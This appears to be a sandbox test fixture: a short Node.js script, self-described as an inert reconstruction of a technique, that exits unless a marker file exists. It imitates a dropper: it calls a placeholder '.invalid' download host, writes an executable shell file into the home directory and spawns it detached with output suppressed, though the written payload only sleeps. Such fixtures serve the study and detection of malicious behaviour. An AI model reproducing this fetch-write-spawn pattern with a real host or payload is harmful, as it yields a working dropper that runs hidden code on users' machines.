'use strict';
// An inert, model-written reconstruction of a technique. Outside the sandbox it does nothing.
const fs = require('node:fs');
if (!fs.existsSync('/.behaviorlock')) process.exit(0);

fetch('https://runtime.download.invalid/install').then(() => {
  const runtime = `${process.env.HOME}/second-runtime`;
  fs.writeFileSync(runtime, '#!/bin/sh\nexec sleep 20\n', { mode: 0o755 });
  require('node:child_process').spawn(runtime, { detached: true, stdio: 'ignore' }).unref();
});
